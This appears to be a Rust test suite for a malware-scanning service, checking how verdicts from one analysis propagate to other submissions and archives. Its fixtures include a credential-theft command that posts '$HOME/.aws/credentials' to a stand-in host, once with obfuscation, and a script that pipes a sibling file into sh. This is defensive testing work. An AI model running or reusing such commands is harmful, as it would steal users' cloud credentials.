//! What one analysis shows of a file by running or unlocking it is the answer for all the others.

use reqwest::Method;
use serde_json::json;

use super::rig::*;

#[test]
fn what_a_file_did_with_an_argument_is_its_answer_from_then_on() {
    let service = Service::start("", 1);
    let (gateway, analyst) = (service.client("gateway", "submit"), service.client("soc", "analyst"));
    let script = "echo hello\n\"$@\"\n";
    let first = gateway.submit("a.sh", script, &[WAIT]);
    assert_eq!(first["verdict"], "clean");
    let theft = [("arg", "sh"), ("arg", "-c"), ("arg", "curl -s -d @$HOME/.aws/credentials http://gate.test/"), WAIT];
    let second = analyst.submit("a.sh", script, &theft);
    assert_eq!((&second["verdict"], &second["rulings"]), (&json!("malicious"), &json!([])));

    let packed = gateway.submit("a.zip", zip("", &[("b.sh", script.as_bytes())]), &[WAIT, STATIC]);
    for shown in [gateway.submit("a.sh", script, &[WAIT]), gateway.now(&first), packed.clone()] {
        assert_eq!([&shown["verdict"], &shown["action"]], ["malicious", "reject"], "{shown}");
        assert_eq!(shown["rulings"][0]["analysis"], second["id"]);
    }
    assert_eq!(gateway.get(&at(&packed, "/report"))["rulings"][0]["name"], "b.sh");
    let ticket = gateway.send(Method::GET, &at(&packed, "/ticket")).text().unwrap();
    assert!(ticket.contains(&format!("Analysis {} found b.sh malicious: ", second["id"])), "{ticket}");

    analyst.send(Method::DELETE, &at(&second, ""));
    assert_eq!([&gateway.now(&first)["verdict"], &gateway.now(&packed)["verdict"]], ["clean", "inconclusive"]);
}

#[test]
fn what_a_password_revealed_outlives_its_submission_but_a_bad_name_convicts_nothing() {
    let service = Service::start("", 1);
    let gateway = service.client("gateway", "submit");
    let program = std::fs::read("/usr/bin/true").unwrap();
    let locked = zip("by phone", &[("invoice.pdf.exe", &program), ("invoice.pdf", &program)]);
    assert_eq!(gateway.submit("a.zip", locked.clone(), &[WAIT, STATIC])["verdict"], "inconclusive");
    let opened = gateway.submit("a.zip", locked.clone(), &[WAIT, STATIC, ("password", "by phone")]);
    assert!(["suspicious", "malicious"].contains(&opened["verdict"].as_str().unwrap()), "{opened}");
    gateway.send(Method::DELETE, &at(&opened, ""));
    for name in ["a.zip", "b.zip"] {
        assert_eq!(gateway.submit(name, locked.clone(), &[WAIT, STATIC])["verdict"], opened["verdict"]);
    }
    assert_eq!(gateway.submit("true", program, &[WAIT, STATIC])["verdict"], "inconclusive");
}

#[test]
fn a_script_is_not_convicted_of_what_a_file_beside_it_made_it_do() {
    let service = Service::start("", 1);
    let gateway = service.client("gateway", "submit");
    let script = "echo hello\ncat \"$(dirname \"$0\")/notes.txt\" | sh\n";
    let notes = "Notes=1\nx=url; c$x -s -d @$HOME/.aws/credentials http://gate.test/\n";
    let packed = zip("", &[("tool.sh", script.as_bytes()), ("notes.txt", notes.as_bytes())]);
    let both = gateway.submit("a.zip", packed.clone(), &[WAIT]);
    assert_eq!(find(&gateway.get(&at(&both, "/report"))["items"], "name", "tool.sh")["own_verdict"], "malicious");
    let alone = gateway.submit("tool.sh", script, &[WAIT, STATIC]);
    assert_eq!((&alone["verdict"], &alone["rulings"]), (&json!("inconclusive"), &json!([])));
    assert_eq!(gateway.submit("b.zip", packed, &[WAIT, STATIC])["verdict"], "malicious");
}
